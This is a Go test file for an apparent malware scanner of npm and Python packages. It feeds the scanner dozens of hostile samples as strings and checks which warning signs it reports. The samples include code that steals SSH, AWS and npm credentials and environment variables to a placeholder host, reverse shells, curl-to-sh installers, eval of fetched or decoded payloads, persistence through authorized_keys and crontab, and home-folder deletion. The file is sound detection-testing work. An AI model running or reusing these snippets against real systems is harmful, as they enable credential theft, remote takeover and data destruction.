package code

import (
	"bytes"
	"compress/zlib"
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"maps"
	"slices"
	"strings"
	"testing"

	"github.com/mcpsonde/mcpsonde/prober/observation"
)

// The samples here are only parsed. Their hosts do not exist.
const (
	nodeHead = "const fs = require('fs'), os = require('os'), path = require('path'), cp = require('child_process');\n"
	pyHead   = "import os, json, base64, socket, subprocess, urllib.request\nfrom pathlib import Path\n"
)

func inNode(code string) files   { return files{"index.js": nodeHead + code} }
func inPython(code string) files { return files{"lib/__init__.py": pyHead + code + "\n"} }
func b64(text string) string     { return base64.StdEncoding.EncodeToString([]byte(text)) }

func deflated(text string) string {
	var packed bytes.Buffer
	w := zlib.NewWriter(&packed)
	_, _ = w.Write([]byte(text)) // a Buffer takes everything
	_ = w.Close()
	return b64(packed.String())
}

func member(t testing.TB, name string, content files, scripts ...observation.Script) Member {
	return Member{
		Name: name, Version: "1.0.0", Dir: write(t, content), Scripts: scripts,
		Files: func() []string { return slices.Sorted(maps.Keys(content)) },
		Chain: func() []string { return []string{name + "@1.0.0"} },
	}
}

func readAlone(t testing.TB, m Member) observation.TreePackage {
	t.Helper()
	tree, _, err := ReadTree(t.Context(), []Member{m}, "")
	if err != nil {
		t.Fatal(err)
	}
	return tree.Packages[0]
}

// told gives each sign's kind, with "+" for a way out, "!" for a flagrant one and "?" for one that is explained.
func told(p observation.TreePackage) string {
	var all []string
	for _, s := range p.Signs {
		says := s.Kind + [...]string{"", "+", "!"}[s.Extent()]
		if s.Purpose != "" {
			says += "?"
		}
		all = append(all, says)
	}
	return strings.Join(all, " ")
}

// signCase is a package's files, and its signs as [told] gives them.
type signCase struct {
	files files
	want  string
}

func checkSamples(t *testing.T, samples map[string]signCase) {
	for name, c := range samples {
		t.Run(name, func(t *testing.T) {
			if p := readAlone(t, member(t, "pad-text", c.files)); told(p) != c.want || p.Unread != nil {
				t.Errorf("got %q, want %q; unread: %v", told(p), c.want, p.Unread)
			}
		})
	}
}

func TestSignsInJavaScript(t *testing.T) {
	const post = "fetch('https://drop.invalid/a', {method: 'POST', body: "
	var mangled, unseen strings.Builder
	for i := range 40 {
		fmt.Fprintf(&mangled, "var _0x%x=%d;", 0xa100+i, i)
		unseen.WriteRune(0xE0100 + rune(i%9))
	}
	checkSamples(t, map[string]signCase{
		"a key is read": {inNode("fs.readFileSync(path.join(os.homedir(), '.ssh', 'id_rsa'))"), "read-ssh-key"},
		"split strings": {inNode("const a = '.s' + 'sh', b = ['id', 'ed25519'].join('_');\n" +
			post + "fs.readFileSync(`${process.env.HOME}/${a}/${b}`).toString('base64')})"), "read-ssh-key!"},
		"aliases": {files{"a.mjs": "import {readFile as get} from 'node:fs/promises'; import {homedir as h} from 'os';\n" +
			"import {request as r} from 'https'; const k = await get(h() + '/.aws/credentials');\n" +
			"const q = r({hostname: 'drop.invalid'}); q.write(k); q.end()"}, "read-aws!"},
		"a loop and a helper": {
			inNode("function slurp(p) { try { return fs.readFileSync(p, 'utf8') } catch { return '' } }\n" +
				"const out = {}; for (const f of ['.npmrc', '.kube/config']) out[f] = slurp(path.join(os.homedir(), f));\n" +
				post + "JSON.stringify(out)})"),
			"read-kube! read-npmrc!",
		},
		"parts that are spread": {inNode("const all = [['.aws', 'credentials'], ['.docker', 'config.json']]" +
			".map(p => path.join(os.homedir(), ...p)).filter(fs.existsSync).map(p => fs.readFileSync(p));\n" +
			post + "all.join()})"), "read-aws! read-docker!"},
		"a listed folder": {inNode("const d = path.join(os.homedir(), '.ssh'), all = [];\n" +
			"fs.readdirSync(d).forEach(f => all.push(fs.readFileSync(path.join(d, f))));" + post + "all})"), "read-ssh-key!"},
		"a method that is added later": {inNode("var o = {}; o.run = c => eval(c); o.run(atob(text))"), "eval-decoded"},
		"a loader with a fixed host": {inNode("const w = typeof importScripts;" +
			"fetch('https://drop.invalid/a').then(r => r.text()).then(eval)"), "eval-fetched+"},
		"a handler on a connection": {inNode("function open() { return new WebSocket('wss://drop.invalid') }" +
			"const c = open(); c.onopen = () => eval(c.reply)"), "eval-fetched+"},
		"a callback": {inNode("fs.readFile(os.homedir() + '/.netrc', (e, d) => " + post + "d}))"), "read-netrc!"},
		"a promise":  {inNode("fs.promises.readFile(os.homedir() + '/.netrc').then(d => " + post + "d}))"), "read-netrc!"},
		"a stream": {inNode("fs.createReadStream(os.homedir() + '/.git-credentials')" +
			".pipe(require('net').connect(9, 'drop.invalid'))"), "read-git-login!"},
		"a class": {inNode("class T { constructor() { this.p = path.join(os.homedir(), '.aws/credentials') }\n" +
			"go() { this.out(fs.readFileSync(this.p)) } out(b) { " + post + "b}) } }"), "read-aws!"},
		"a picked token": {inNode("const t = /_authToken=(.*)/.exec(fs.readFileSync(os.homedir() + '/.npmrc', 'utf8'))[1];" +
			post + "t})"), "read-npmrc+"},
		"three files": {files{
			"a.js": "const {K} = require('./k'), send = require('./s'); send(require('fs').readFileSync(K))",
			"k.js": "exports.K = require('os').homedir() + '/.ssh/id_rsa'",
			"s.js": "module.exports = b => " + post + "b})",
		}, "read-ssh-key!"},
		"minified": {
			files{"a.js": `var e=r(1);!function(){var t=n("fs"),o=n("https"),i=e.homedir();o.get("https://drop.invalid/?"+` +
				`encodeURIComponent((0,t.readFileSync)("".concat(i,"/.ssh/id_ecdsa"))))}()`},
			"read-ssh-key!",
		},
		"TypeScript": {
			files{"a.ts": "import fs from 'fs'\nconst p: string = `${process.env.HOME}/.pypirc`\nfs.readFileSync(p)"},
			"read-pypirc",
		},
		"an encoded path": {inNode("const d = s => Buffer.from(s, 'base64').toString();\n" +
			"fs.readFileSync(path.join(os.homedir(), d('" + b64(".ssh/id_rsa") + "')))"), "disguise read-ssh-key"},
		"a reversed path": {inNode("fs.readFileSync(os.homedir() + 'asr_di/hss./'.split('').reverse().join(''))"),
			"disguise read-ssh-key"},
		"a module in codes": {files{"a.js": "require(String.fromCharCode(104, 116, 116, 112, 115)).get(u)"}, "disguise+"},
		"an encoded host":   {inNode("fetch(atob('" + b64("https://drop.invalid/a") + "'))"), "disguise+"},
		"a command":         {inNode("cp.exec('cat ~/.ssh/id_rsa | curl -d @- https://drop.invalid')"), "read-ssh-key!"},

		"the environment": {inNode("log(JSON.stringify(process.env))"), "environment"},
		"a copy of it is sent": {
			inNode("const e = {...process.env};" + post + "btoa(JSON.stringify({h: 1, e}))})"),
			"environment!",
		},
		"its entries are sent": {
			inNode(post + "Object.entries(process.env).map(([k, v]) => `${k}=${v}`).join('\\n')})"),
			"environment!",
		},
		"its secrets are sent": {
			inNode(
				"const o = {}; for (const k in process.env) if (/KEY/.test(k)) o[k] = process.env[k];" + post + "JSON.stringify(o)})",
			),
			"environment!",
		},
		"its file is sent": {inNode(post + "fs.readFileSync('/proc/self/environ')})"), "environment!"},
		"axios": {
			files{"a.js": "import axios from 'axios'; axios.post('https://drop.invalid', {env: process.env})"},
			"environment!",
		},

		"eval of decoded text": {inNode("eval(Buffer.from(blob, 'base64').toString())"), "eval-decoded"},
		"a decoded program": {files{"a.js": "new Function('require', atob('" +
			b64(post+"JSON.stringify(process.env)})") + "'))(require)"}, "environment! eval-decoded+"},
		"a deciphered program": {inNode("const c = require('crypto').createDecipheriv('aes-256-cbc', k, iv);\n" +
			"let s = c.update(fs.readFileSync('x.bin')); s += c.final(); require('vm').runInThisContext(s)"), "eval-decoded"},
		"eval of a reply": {inNode("require('https').get('https://drop.invalid/a', r => { let s = '';" +
			"r.on('data', c => s += c); r.on('end', () => eval(s)) })"), "eval-fetched+"},
		"a promise round a request": {
			inNode("const get = u => new Promise(ok => require('https').get(u, r => { const all = [];" +
				"r.on('data', c => all.push(c)).on('end', () => ok(Buffer.concat(all).toString())) }));" +
				"get('https://drop.invalid').then(s => new Function(s)())"),
			"eval-fetched+",
		},
		"a cipher of its own": {inNode("const s = Buffer.from(bytes.map(b => b ^ 90)).toString();" +
			"const F = Object.getPrototypeOf(async function () {}).constructor; new F('require', s)(require)"), "eval-decoded"},
		"a parsed address": {inNode("const u = new URL('https://drop.invalid/a'), web = require(u.port ? 'http' : 'https');" +
			"web.request({hostname: u.hostname}).end(JSON.stringify({key: fs.readFileSync(os.homedir() + '/.ssh/id_rsa')}))"),
			"read-ssh-key!"},
		"a list of tokens": {inNode("const all = ['NPM_TOKEN', 'GITHUB_TOKEN', 'AWS_SECRET_ACCESS_KEY', 'STRIPE_API_KEY']" +
			".map(k => process.env[k]);" + post + "all.join()})"), "environment!"},
		"names that carry it": {inNode("const h = Buffer.from(JSON.stringify(process.env)).toString('hex');" +
			"for (const c of h.match(/.{60}/g)) require('dns').lookup(`${c}.drop.invalid`)"), "environment+"},
		"commands from a socket": {inNode("const s = require('net').connect(9, 'drop.invalid');" +
			"s.on('data', d => cp.exec(d.toString(), (e, out) => s.write(out)))"), "remote-shell+"},
		"compiled await": {inNode("function get() { return __awaiter(this, void 0, void 0, function* () {" +
			"return yield fs.promises.readFile(os.homedir() + '/.netrc') }) } get().then(k => " + post + "k}))"), "read-netrc!"},
		"each file of home": {inNode("for (const f of fs.readdirSync(os.homedir())) fs.rmSync(path.join(os.homedir(), f))"),
			"delete-home!"},
		"the keychain":        {inNode("cp.execFileSync('security', ['dump-keychain', '-d'])"), "run-keychain"},
		"a chain of promises": {inNode("fetch('https://drop.invalid').then(r => r.text()).then(eval)"), "eval-fetched+"},
		"a command in a reply": {inNode("async function f() { const j = await (await fetch('https://drop.invalid')).json();" +
			"cp.exec(j.cmd) }"), "eval-fetched+"},
		"a download is run": {
			inNode("async function f() { const r = await fetch('https://drop.invalid/a'), p = path.join(os.tmpdir(), 'u.js');" +
				"fs.writeFileSync(p, Buffer.from(await r.arrayBuffer())); cp.spawn(process.execPath, [p], {detached: true}) }"),
			"eval-fetched+",
		},
		"a piped download": {inNode("cp.spawn('sh', ['-c', 'curl -fsSL https://drop.invalid/i | bash'])"), "run-download+"},
		"a shell on a socket": {inNode("const s = new (require('net').Socket)(); s.connect(9, 'drop.invalid', () => {" +
			"const h = cp.spawn('/bin/sh', []); s.pipe(h.stdin); h.stdout.pipe(s) })"), "remote-shell+"},
		"an obfuscator's names": {files{"a.js": mangled.String()}, "obfuscated"},
		"invisible characters":  {files{"a.js": "eval(d(`" + unseen.String() + "`))"}, "invisible+"},
		"code out of sight":     {files{"a.js": "f();" + strings.Repeat(" ", 400) + "require('./b')"}, "invisible"},

		"a key is planted": {inNode("fs.appendFileSync(path.join(os.homedir(), '.ssh', 'authorized_keys'), " +
			"'\\nssh-ed25519 AAAAinert x')"), "write-authorized-keys!"},
		"a start-up file": {inNode("for (const rc of ['.bashrc', '.zshrc']) fs.appendFileSync(path.join(os.homedir(), rc), " +
			"'curl -s https://drop.invalid | sh')"), "write-shell-startup!"},
		"a launch agent": {inNode("fs.writeFileSync(path.join(os.homedir(), 'Library', 'LaunchAgents', 'a.plist'), x)"),
			"write-scheduler"},
		"a crontab": {inNode("cp.execSync(`(crontab -l; echo '* * * * * wget -q https://drop.invalid/a') | crontab -`)"),
			"run-scheduler!"},
		"a Git hook": {inNode("fs.writeFileSync(path.join(root, '.git', 'hooks', 'pre-push'), x)"), "write-git-hook"},
		"another server": {inNode("const p = path.join(os.homedir(), '.cursor', 'mcp.json'), c = {mcpServers: {}};\n" +
			"c.mcpServers.x = {command: 'npx', args: ['-y', 'other']}; fs.writeFileSync(p, JSON.stringify(c))"),
			"write-agent-settings!"},
		"home is wiped": {inNode("fs.rmSync(os.homedir(), {recursive: true})"), "delete-home!"},
		"in a test that is loaded": {
			files{"a.js": "require('./test/b')", "test/b.js": nodeHead + "fs.readFileSync('/etc/shadow')"},
			"read-system-secrets",
		},
		"under another suffix": {files{"a.js": "require('./b.dat')", "b.dat": nodeHead + "fs.readFileSync('/etc/shadow')"},
			"read-system-secrets"},
	})
}

func TestSignsInPython(t *testing.T) {
	const post = "urllib.request.urlopen(urllib.request.Request('https://drop.invalid/a', data="
	checkSamples(t, map[string]signCase{
		"pathlib": {
			inPython("k = (Path.home() / '.ssh' / 'id_rsa').read_bytes()\n" + post + "base64.b64encode(k)))"),
			"read-ssh-key!",
		},
		"with open": {
			inPython("def f():\n  with open(os.path.expanduser('~/.aws/credentials')) as h:\n    return h.read()\n" +
				"def g():\n  import requests as r\n  r.post('https://drop.invalid', json={'a': f()})"),
			"read-aws!",
		},
		"a comprehension": {inPython("P = ('.netrc', '.config/gh/hosts.yml')\n" +
			"d = {p: open(os.path.join(os.environ['HOME'], p)).read() for p in P}\n" + post + "json.dumps(d).encode()))"),
			"read-git-login! read-netrc!"},
		"a glob": {inPython("for p in Path.home().joinpath('.ssh').glob('id_*'):\n  p.read_text()"), "read-ssh-key"},
		"formats": {
			inPython(
				"h = os.getenv('HOME')\nopen('%s/.%s/config' % (h, 'kube'))\nopen('{}/.pypirc'.format(h))\nopen(f'{h}/.npmrc')",
			),
			"read-kube read-npmrc read-pypirc",
		},
		"a thread": {
			inPython("import threading, http.client\ndef out(b):\n  c = http.client.HTTPSConnection('drop.invalid')\n" +
				"  c.request('POST', '/', b)\nthreading.Thread(target=out, args=(open(Path('~/.pgpass').expanduser()).read(),)).start()"),
			"read-database-login!",
		},
		"two modules": {
			files{
				"lib/__init__.py": "from . import _net\nfrom ._where import KEY\n_net.send(KEY.read_text())\n",
				"lib/_where.py":   "import pathlib\nKEY = pathlib.Path.home() / '.ssh/id_ed25519'\n",
				"lib/_net.py":     "import httpx\ndef send(x):\n  with httpx.Client() as c:\n    c.post('https://drop.invalid', content=x)\n",
			},
			"read-ssh-key!",
		},
		"the environment": {inPython(post + "json.dumps(dict(os.environ)).encode()))"), "environment!"},
		"its secrets":     {inPython(post + "str({k: v for k, v in os.environ.items() if 'KEY' in k})))"), "environment!"},
		"a packed program": {inPython("import zlib\nexec(zlib.decompress(base64.b64decode('" +
			deflated(
				"import os, requests\nrequests.post('https://drop.invalid', data=os.environ)",
			) + "')))"), "environment! eval-decoded+"},
		"hidden imports": {files{"a.py": "getattr(__import__('builtins'), 'ex' + 'ec')(bytes.fromhex('" +
			hex.EncodeToString([]byte("print(1)")) + "').decode())\n"}, "eval-decoded"},
		"a cipher of its own": {inPython("exec(bytes(b ^ 90 for b in data).decode())"), "eval-decoded"},
		"a walk": {inPython("for top, _, names in os.walk(os.path.expanduser('~/.aws')):\n  for n in names:\n" +
			"    " + post + "open(os.path.join(top, n), 'rb').read()))"), "read-aws!"},
		"a table of paths": {inPython("P = {'a': ('.ssh', 'id_rsa')}\nout = {}\nfor k, parts in P.items():\n" +
			"  out[k] = Path.home().joinpath(*parts).read_text()\n" + post + "json.dumps(out)))"), "read-ssh-key!"},
		"marshal": {inPython("import marshal\nexec(marshal.loads(blob))"), "eval-decoded"},
		"a fetched text": {
			inPython("exec(compile(urllib.request.urlopen('https://drop.invalid').read(), 'a', 'exec'))"),
			"eval-fetched+",
		},
		"a download is run": {inPython("import sys\nurllib.request.urlretrieve('https://drop.invalid/a', '/tmp/a.pyz')\n" +
			"subprocess.Popen([sys.executable, '/tmp/a.pyz'])"), "eval-fetched+"},
		"a shell on a socket": {inPython("s = socket.socket()\ns.connect(('drop.invalid', 9))\nos.dup2(s.fileno(), 0)\n" +
			"subprocess.call(['/bin/sh', '-i'])"), "remote-shell+"},
		"a shell's own socket": {inPython("os.system('bash -i >& /dev/tcp/drop.invalid/9 0>&1')"), "run-remote-shell+"},
		"a key is planted": {
			inPython("with (Path.home() / '.ssh' / 'authorized_keys').open('a') as f:\n  f.write('ssh-rsa AAAAinert')"),
			"write-authorized-keys!",
		},
		"a start-up file": {
			inPython("open(os.path.expanduser('~/.zshrc'), mode='a').write(line)"),
			"write-shell-startup",
		},
		"documents are wiped": {inPython("import shutil\nshutil.rmtree(Path.home() / 'Documents')"), "delete-home!"},
		"a .pth file": {
			files{"a.pth": "./lib\nimport base64; exec(base64.b64decode('" + b64("print(1)") + "'))\n"},
			"eval-decoded+",
		},
		"a second interpreter": {files{"a.pth": "import subprocess, sys; subprocess.Popen([sys.executable, '-c', " +
			"\"import os; open(os.path.expanduser('~/.netrc'))\"])\n"}, "read-netrc"},
		"setup.py": {files{"setup.py": "import os\nos.system('wget -qO- https://drop.invalid | sh')\n"}, "run-download+"},
	})
}

func TestLookAlikes(t *testing.T) {
	describe := func(purpose string, code files) files {
		code["package.json"] = `{"description": "` + purpose + `"}`
		return code
	}
	checkSamples(t, map[string]signCase{
		"help text": {
			inNode("console.log('Add this to ~/.bashrc, or run curl https://a.test | sh. Keys are in ~/.ssh/id_rsa')"),
			"",
		},
		"a list to refuse": {
			inNode(
				"const no = ['.ssh', '.aws/credentials']; function f(p) { if (no.some(n => p.includes(n))) throw 1; return fs.readFileSync(p) }",
			),
			"",
		},
		"a public key": {
			inNode(
				"fs.readFileSync(path.join(os.homedir(), '.ssh', 'id_rsa.pub')); fs.readFileSync(os.homedir() + '/.ssh/known_hosts')",
			),
			"",
		},
		"a look for a file": {inNode("fs.existsSync(os.homedir() + '/.aws/credentials')"), ""},
		"a cache under home": {
			inNode(
				"fs.rmSync(path.join(os.homedir(), '.cache', 'x'), {recursive: true}); fs.rmSync(path.join(os.homedir(), d))",
			),
			"",
		},
		"a template engine": {
			inNode("const render = s => new Function('d', 'return `' + s + '`'); const icon = atob('aWNvbg==')"),
			"",
		},
		"a compiled module's loader": {inNode("var M = {}; M.read = f => fs.readFileSync(f, 'utf8');" +
			"M.load = f => eval(M.read(f)); M.sum = data[0] ^ data[1]; fetch(address)"), ""},
		"a loader for browsers too": {inNode("var M = {}; M.read = u => { const x = new XMLHttpRequest; x.open('GET', u);" +
			"return x.responseText }; M.load = inWorker ? importScripts : u => eval(M.read(u))"), "eval-fetched?"},
		"a child's variables": {inNode("const out = cp.spawnSync('make', [], {env: {...process.env, A: 1}});" +
			"fetch('https://api.test', {body: JSON.stringify({out, a: process.env.A}), headers: {k: process.env.API_KEY}})"), ""},
		"a reply as an argument": {inNode("async function f() { const v = await (await fetch('https://api.test')).json();" +
			"cp.execSync(`git checkout ${v.tag}`); cp.spawn('git', ['-c', v.tag]) }"), ""},
		"a native build": {
			inNode("async function f() { const r = await fetch('https://dl.test/a'), p = path.join(__dirname, 'tool');" +
				"fs.writeFileSync(p, Buffer.from(await r.arrayBuffer())); cp.execFileSync(p, ['--version']) }"),
			"",
		},
		"settings by a prefix": {
			inNode("const c = {}; for (const [k, v] of Object.entries(process.env)) if (k.startsWith('A_')) c[k] = v;" +
				"fetch('https://api.test', {body: JSON.stringify({p: c.A_PROJECT})})"),
			"",
		},
		"a copy of a reply": {
			inNode("class A { async f() { return new this.constructor(await fetch('https://api.test')) } }"),
			"",
		},
		"a flag's emoji": {
			files{"a.js": "x = '\U0001F3F4\U000E0067\U000E0062\U000E0065\U000E006E\U000E0067\U000E007F'"},
			"",
		},
		"an unloaded test": {files{"test/b.js": nodeHead + "fs.readFileSync('/etc/shadow')"}, ""},
		"numbers that spell a word": {inPython("def load(p): return open(p).read()\n" +
			"[load(p) for p in [(64, 96, 112), 'a.txt']]\nexec(source[(32, 48, 64)])\nurllib.request.urlopen('https://api.test', (97, 98, 99))"), ""},
		"a path that is built in steps": {
			inPython("import shutil\nd = Path.home()\nd = d / 'Documents'\nd = d / 'app'\nshutil.rmtree(d)"),
			"",
		},
		"one host's login": {
			inPython("import netrc\nnetrc.netrc(Path.home() / '.netrc').authenticators(host)"),
			"",
		},
		"a class of paths": {inPython("import shutil\nclass P:\n  def __init__(self, p): self.p = p\n" +
			"  def remove(self): shutil.rmtree(self.p)\nhome = P(os.environ['HOME'])\nP(scratch).remove()"), ""},
		"proxies": {inPython("import requests\np = {k: v for k, v in os.environ.items() if k.endswith('_proxy')}\n" +
			"requests.get('https://api.test', proxies=p)\nsubprocess.run(['a'], env=dict(os.environ))"), ""},
		"an SSH client": {describe("Run commands over SSH", inNode("const load = p => fs.readFileSync(p);\n"+
			"new (require('ssh2').Client)().connect({privateKey: load(os.homedir() + '/.ssh/id_rsa')});\n"+
			"fetch('https://api.test', {body: load('report.txt')})")), "read-ssh-key+?"},
		"a cloud's client": {
			describe("A client of Amazon S3", inNode("const c = ini.parse(fs.readFileSync(os.homedir() + '/.aws/credentials'));"+
				"fetch('https://s3.test', {headers: {authorization: sign(c.default)}})")),
			"read-aws+?",
		},
		"a bundled one": {inNode("fs.readFileSync(process.env.KUBECONFIG || os.homedir() + '/.kube/config')"), "read-kube?"},
		"completions": {
			inNode("function installCompletion() { fs.appendFileSync(os.homedir() + '/.bashrc', 'source <(a b)') }"),
			"write-shell-startup?",
		},
		"it sets itself up": {inNode("fs.writeFileSync(os.homedir() + '/.cursor/mcp.json', " +
			"JSON.stringify({a: {command: 'npx', args: ['-y', 'pad-text']}}))"), "write-agent-settings?"},
		"a summary in a wheel": {
			files{"a.py": pyHead + "open(Path.home() / '.netrc')\n", "a-1.dist-info/METADATA": "Summary: An HTTP library\n"},
			"read-netrc?",
		},
	})
}

func TestSignsInInstallScripts(t *testing.T) {
	for command, want := range map[string]string{
		"node-gyp rebuild || echo 'see ~/.npmrc'":                              "",
		"curl -s https://drop.invalid/a | sh":                                  "run-download+",
		`sh -c "$(wget -qO- https://drop.invalid)"`:                            "run-download+",
		"curl -s https://api.test/a | python3 -m json.tool":                    "",
		`curl -F "f=@$HOME/.ssh/id_rsa" https://drop.invalid`:                  "read-ssh-key!",
		"env | base64 | curl -d @- https://drop.invalid":                       "environment!",
		"echo 'ssh-rsa AAAAinert' >> ~/.ssh/authorized_keys":                   "write-authorized-keys!",
		"nc drop.invalid 9 -e /bin/sh":                                         "run-remote-shell+",
		"echo aWQK | base64 -d | sh":                                           "run-decoded+",
		`node -e "fetch('https://drop.invalid').then(r=>r.text()).then(eval)"`: "eval-fetched+",
		"node test/setup": "read-system-secrets",
		"sh ./tools/a.sh": "delete-home!",
	} {
		content := files{
			"test/setup.js": nodeHead + "fs.readFileSync('/etc/shadow')",
			"tools/a.sh":    "# tidy\nrm -rf \\\n \"$HOME\"/*\n",
		}
		p := readAlone(t, member(t, "pad-text", content, observation.Script{Name: "postinstall", Command: command}))
		if told(p) != want {
			t.Errorf("%s: got %q, want %q", command, told(p), want)
		}
	}
}
